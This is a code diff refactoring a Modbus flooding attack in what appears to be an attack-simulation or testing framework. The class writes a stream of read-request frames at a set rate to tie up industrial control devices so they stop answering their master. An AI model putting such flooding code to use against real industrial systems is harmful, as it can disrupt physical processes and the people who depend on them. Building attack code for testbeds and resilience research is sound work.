@@ -1,10 +1,10 @@
 """Keep a Modbus device too busy to answer its master."""
 
 import asyncio
-import struct
 from contextlib import suppress
 
 from attacks.effects import starved
+from attacks.frames import modbus_read
 from attacks.interface import Attack, Device, Effect, Foothold, Observations, Rate, Stream
 
 
@@ -33,7 +33,7 @@ class ModbusFlood(Attack):
             async with foothold.connect(victim, foothold.port(victim)) as stream:
                 discarding = asyncio.create_task(discard(stream))
                 async for count in foothold.ticks(self.rate / len(foothold.victims)):
-                    stream.write(struct.pack(">HHHBBHH", count % 65536, 0, 6, 1, 4, 0, 6))
+                    stream.write(modbus_read(count, 4, 0, 6))
                 discarding.cancel()
 
     def effect(self, seen: Observations) -> Effect:
